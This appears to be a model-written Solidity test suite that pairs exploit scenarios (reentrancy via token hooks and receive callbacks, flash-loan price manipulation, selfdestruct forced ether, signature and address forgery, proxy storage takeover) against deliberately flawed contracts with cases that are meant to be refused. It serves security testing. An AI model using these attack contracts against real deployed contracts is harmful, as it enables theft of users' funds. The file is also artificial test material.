// SPDX-License-Identifier: Apache-2.0
// Model-written. A test's comment gives the harm that is proved, or says that it must be refused.
pragma solidity ^0.8.20;

import "../src/Markets.sol";
import "../src/Offices.sol";
import "../src/Stocks.sol";

interface Vm {
    function addr(uint256 key) external pure returns (address);
    function deal(address account, uint256 balance) external;
    function prank(address sender) external;
    function sign(uint256 key, bytes32 digest) external pure returns (uint8 v, bytes32 r, bytes32 s);
    function startPrank(address sender) external;
    function stopPrank() external;
    function warp(uint256 time) external;
}

Vm constant vm = Vm(address(uint160(uint256(keccak256("hevm cheat code")))));

contract MockToken is Token {
    uint8 public decimals;
    mapping(address => uint256) public balanceOf;
    mapping(address => mapping(address => uint256)) public allowance;

    constructor(uint8 decimals_) {
        decimals = decimals_;
    }

    function mint(address to, uint256 amount) external {
        balanceOf[to] += amount;
    }

    function approve(address spender, uint256 amount) external returns (bool) {
        allowance[msg.sender][spender] = amount;
        return true;
    }

    function transfer(address to, uint256 amount) public virtual returns (bool) {
        balanceOf[msg.sender] -= amount;
        balanceOf[to] += amount;
        return true;
    }

    function transferFrom(address from, address to, uint256 amount) external returns (bool) {
        allowance[from][msg.sender] -= amount;
        balanceOf[from] -= amount;
        balanceOf[to] += amount;
        return true;
    }
}

contract CallingToken is MockToken(6) {
    bool armed;

    function arm() external {
        armed = true;
    }

    function transfer(address to, uint256 amount) public virtual override returns (bool) {
        super.transfer(to, amount);
        if (armed && to.code.length > 0) Listener(to).paid();
        return true;
    }
}

/// The fault is its own: it pays a contract twice.
contract DoublingToken is CallingToken {
    function transfer(address to, uint256 amount) public override returns (bool) {
        if (to.code.length > 0) MockToken.transfer(to, amount);
        return super.transfer(to, amount);
    }
}

contract Listener {
    Purse purse;
    uint256 again = 2;

    function run(Purse purse_, MockToken token) external {
        purse = purse_;
        token.approve(address(purse), 500e6);
        purse.put(500e6);
        purse.take();
    }

    function paid() external {
        if (again == 0) return;
        again--;
        purse.take();
    }
}

contract Shopper {
    Shop shop;
    MockToken cash;

    function run(Reserve reserve, Shop shop_, MockToken cash_) external {
        (shop, cash) = (shop_, cash_);
        reserve.lend(500e18);
    }

    function onLoan() external {
        cash.approve(address(shop), 100e18);
        shop.buy(100e18);
        cash.transfer(msg.sender, 500e18);
    }
}

contract Bomb {
    function burst(address payable target) external payable {
        selfdestruct(target);
    }
}

contract MockFeed is Feed {
    uint256 public price;

    constructor(uint256 price_) {
        price = price_;
    }
}

contract Borrower {
    Lender lender;

    function run(Lender lender_) external payable {
        lender = lender_;
        lender.pledge{value: msg.value}();
        lender.release();
    }

    receive() external payable {
        lender.borrow(900e18);
    }
}

contract Drawer {
    uint256 again = 2;

    function run(Tickets tickets) external {
        tickets.draw();
    }

    receive() external payable {
        if (again == 0) return;
        again--;
        Tickets(msg.sender).draw();
    }
}

contract Kinds {
    address alice = vm.addr(1);
    address bob = vm.addr(2);
    address attacker = vm.addr(3);

    function test_a_swap_that_disagrees_with_the_way_in_is_no_trade() public { // theft
        swap(new UnscaledBasket(), 1e8);
    }

    function test_a_swap_at_an_absurd_price_that_both_routes_give() public { // refused
        swap(new Basket(), 1e20);
    }

    function test_goods_that_are_sold_twice_are_no_trade() public { // theft
        MockToken goods = new MockToken(18);
        buyLate(new LateSale(goods), goods);
    }

    function test_a_sale_that_is_only_short_of_stock() public { // refused
        MockToken goods = new MockToken(18);
        buyLate(new FixedSale(goods), goods);
    }

    function test_a_pledge_that_comes_back_at_a_mocks_price() public { // theft
        MockToken cash = new MockToken(18);
        Lender lender = supplied(new HastyLender(cash, new MockFeed(2_000e8)), cash);
        vm.startPrank(attacker);
        new Borrower().run{value: 1 ether}(lender);
        vm.stopPrank();
    }

    function test_a_loan_at_an_absurd_price() public { // refused
        MockToken cash = new MockToken(18);
        Lender lender = supplied(new Lender(cash, new MockFeed(2_000e18)), cash);
        vm.startPrank(attacker);
        lender.pledge{value: 1 gwei}();
        lender.borrow(900e18);
        vm.stopPrank();
    }

    function test_a_round_trip_that_pays_only_at_a_wrong_price() public { // refused
        MockToken cash = new MockToken(18);
        Peg peg = new Peg(cash, new MockFeed(1e18));
        fund(cash, alice, address(peg));
        fund(cash, attacker, address(peg));
        vm.prank(alice);
        peg.save(1_000e18);
        vm.startPrank(attacker);
        peg.sell(1e11);
        peg.redeem(1_000e18);
        vm.stopPrank();
    }

    function test_an_option_that_is_sold_and_taken_back() public { // theft
        MockToken goods = new MockToken(18);
        sellAndRecall(new StickyOption(goods), goods);
    }

    function test_an_option_that_any_seller_may_recall() public { // refused
        MockToken goods = new MockToken(18);
        sellAndRecall(new LentOption(goods), goods);
    }

    function test_a_keepers_refund_that_goes_astray() public { // lock
        Escrow escrow = new Escrow();
        escrow.expire(sent(new Door(escrow)));
    }

    function test_a_keepers_forfeit() public { // refused
        Escrow escrow = new Escrow();
        Door door = new Door(escrow);
        escrow.forfeit(sent(door), door);
    }

    function test_a_predicted_address_and_a_signed_exit() public { // theft
        Boxes boxes = new Boxes();
        Box box = Box(boxes.predict(1));
        vm.deal(alice, 5 ether);
        vm.prank(alice);
        payable(box).transfer(5 ether);
        (uint8 v, bytes32 r, bytes32 s) = (0, 0, 0);
        vm.startPrank(attacker);
        boxes.create(1, attacker);
        (v, r, s) = vm.sign(3, box.digest(attacker));
        box.empty(v, r, s);
        vm.stopPrank();
        vm.startPrank(alice);
        boxes.create(1, alice);
        (v, r, s) = vm.sign(1, box.digest(alice));
        try box.empty(v, r, s) {} catch {}
    }

    function test_a_contract_that_the_attacker_has_created() public { // theft
        Registry registry = new Registry();
        vm.deal(alice, 5 ether);
        vm.prank(alice);
        registry.save{value: 5 ether}();
        vm.startPrank(attacker);
        registry.hire().fetch();
    }

    function test_a_signature_that_is_nobodys() public { // takeover
        grant(new Grants());
    }

    function test_a_signature_that_is_not_needed() public { // refused
        grant(new Wishes());
    }

    function test_a_signer_that_she_has_herself_left_unset() public { // refused
        Notes notes = new Notes();
        vm.startPrank(attacker);
        notes.open(address(0));
        notes.post(attacker, 0, 0, 0);
    }

    function test_a_named_recipients_fees() public { // theft
        collect(new Fees());
    }

    function test_a_tip_beside_a_named_recipient() public { // refused
        collect(new TippingFees());
    }

    function test_a_limit_that_is_passed_by_re_entering() public { // forgery
        draw(new Tickets());
    }

    function test_re_entering_where_there_is_no_limit() public { // refused
        draw(new EndlessTickets());
    }

    function test_code_that_overwrites_its_own_address() public { // takeover
        visit(new Front(address(new Logic())));
    }

    function test_queued_code_that_is_run_once() public { // refused
        visit(new Queue(address(new Logic())));
    }

    function test_the_owners_setting_written_by_another_function() public { // takeover
        offer(new Tariff());
    }

    function test_a_record_that_the_owner_may_correct() public { // refused
        offer(new BestOffer());
    }

    function test_re_entering_through_a_tokens_hook() public { // theft
        CallingToken token = new CallingToken();
        listen(new HastyPurse(token), token);
    }

    function test_a_hook_that_finds_the_books_in_order() public { // refused
        CallingToken token = new CallingToken();
        listen(new Purse(token), token);
    }

    function test_a_token_with_hooks_that_itself_pays_twice() public { // refused
        CallingToken token = new DoublingToken();
        listen(new Purse(token), token);
    }

    function test_a_ration_of_a_stock_that_is_passed_by_re_entering() public { // forgery
        draw(Tickets(address(new Ration{value: 10 ether}())));
    }

    function test_re_entering_for_a_stock_with_no_ration() public { // refused
        draw(Tickets(address(new EndlessRation{value: 10 ether}())));
    }

    function test_a_price_that_a_loan_moves() public { // forgery
        (MockToken cash, MockToken goods) = (new MockToken(18), new MockToken(18));
        Reserve reserve = new Reserve(cash);
        shopOnLoan(reserve, new Shop(reserve, goods), cash, goods);
    }

    function test_a_price_that_is_offered_to_borrowers() public { // refused
        (MockToken cash, MockToken goods) = (new MockToken(18), new MockToken(18));
        Reserve reserve = new Reserve(cash);
        shopOnLoan(reserve, new PartnerShop(reserve, goods), cash, goods);
    }

    function test_forced_ether_that_keeps_a_pot_from_being_won() public { // lock
        overfill(new Pot());
    }

    function test_forced_ether_that_only_fills_a_cap() public { // refused
        overfill(Pot(address(new CappedPot())));
    }

    function test_a_forgery_that_takes_two_accounts() public { // forgery
        passOn(new LooseScrip());
    }

    function test_an_allowance_that_is_only_spent() public { // refused
        passOn(new Scrip());
    }

    function listen(Purse purse, CallingToken token) internal {
        token.mint(alice, 1_000e6);
        vm.startPrank(alice);
        token.approve(address(purse), 1_000e6);
        purse.put(1_000e6);
        vm.stopPrank();
        vm.prank(attacker);
        Listener listener = new Listener();
        token.mint(address(listener), 500e6);
        token.arm();
        vm.prank(attacker);
        listener.run(purse, token);
    }

    function shopOnLoan(Reserve reserve, Shop shop, MockToken cash, MockToken goods) internal {
        cash.mint(address(reserve), 1_000e18);
        goods.mint(address(shop), 1_000e18);
        vm.prank(attacker);
        Shopper shopper = new Shopper();
        cash.mint(address(shopper), 100e18);
        vm.prank(attacker);
        shopper.run(reserve, shop, cash);
    }

    function overfill(Pot pot) internal {
        vm.deal(alice, 1 ether);
        vm.deal(bob, 1 ether);
        vm.deal(attacker, 4 ether);
        vm.prank(alice);
        pot.enter{value: 1 ether}();
        vm.startPrank(attacker);
        new Bomb().burst{value: 4 ether}(payable(address(pot)));
        vm.stopPrank();
        vm.prank(bob);
        try pot.enter{value: 1 ether}() {} catch {}
    }

    function passOn(Scrip scrip) internal {
        address carol = vm.addr(4);
        vm.deal(bob, 1 ether);
        vm.startPrank(bob);
        scrip.buy{value: 1 ether}();
        scrip.transfer(carol, 1 ether);
        vm.stopPrank();
        vm.prank(carol);
        scrip.approve(bob, 1 ether);
        vm.prank(bob);
        scrip.transferFrom(carol, bob, 1 ether);
    }

    function offer(Tariff tariff) internal {
        vm.prank(attacker);
        tariff.offer(90);
    }

    function fund(MockToken token, address who, address spender) internal {
        token.mint(who, 1_000_000e18);
        vm.prank(who);
        token.approve(spender, type(uint256).max);
    }

    function swap(Basket basket, uint256 price) internal {
        MockToken wide = new MockToken(18);
        MockToken narrow = new MockToken(6);
        basket.list(wide, new MockFeed(price));
        basket.list(narrow, new MockFeed(1e8));
        fund(narrow, alice, address(basket));
        fund(wide, attacker, address(basket));
        vm.prank(alice);
        basket.put(narrow, 1_000e6);
        vm.prank(attacker);
        basket.swap(wide, narrow, 1_000e6);
        vm.prank(alice);
        try basket.take(narrow, 1_000e6) {} catch {}
    }

    function buyLate(LateSale sale, MockToken goods) internal {
        fund(goods, address(this), address(sale));
        sale.stock(500e18);
        vm.deal(alice, 5 ether);
        vm.deal(attacker, 5 ether);
        vm.prank(alice);
        sale.pay{value: 5 ether}();
        vm.warp(block.timestamp + 2 days);
        sale.close();
        vm.startPrank(attacker);
        sale.pay{value: 5 ether}();
        sale.collect();
        vm.stopPrank();
        vm.prank(alice);
        try sale.collect() {} catch {}
    }

    function supplied(Lender lender, MockToken cash) internal returns (Lender) {
        fund(cash, alice, address(lender));
        vm.deal(attacker, 1 ether);
        vm.prank(alice);
        lender.supply(1_000e18);
        return lender;
    }

    function sellAndRecall(Option option, MockToken goods) internal {
        fund(goods, bob, address(option));
        vm.deal(alice, 12 ether);
        vm.deal(attacker, 12 ether);
        vm.prank(bob);
        option.write(100e18);
        vm.startPrank(attacker);
        option.buy{value: 1 ether}();
        option.appoint(attacker);
        option.hand(alice);
        vm.stopPrank();
        vm.prank(alice);
        payable(attacker).transfer(2 ether);
        vm.startPrank(attacker);
        option.hand(attacker);
        option.exercise{value: 10 ether}();
        vm.stopPrank();
        vm.prank(alice);
        try option.exercise{value: 10 ether}() {} catch {}
    }

    function sent(Door door) internal returns (uint256) {
        vm.deal(alice, 5 ether);
        vm.prank(alice);
        return door.send{value: 5 ether}();
    }

    function grant(Grants grants) internal {
        vm.prank(attacker);
        grants.grant(500, 0, 0, 0);
    }

    function collect(Fees fees) internal {
        fees.setTreasury(bob);
        vm.deal(alice, 50 ether);
        vm.prank(alice);
        fees.save{value: 50 ether}();
        vm.prank(attacker);
        fees.collect(attacker);
    }

    function draw(Tickets tickets) internal {
        vm.startPrank(attacker);
        new Drawer().run(tickets);
    }

    function visit(Front front) internal {
        vm.prank(attacker);
        front.visit();
    }
}
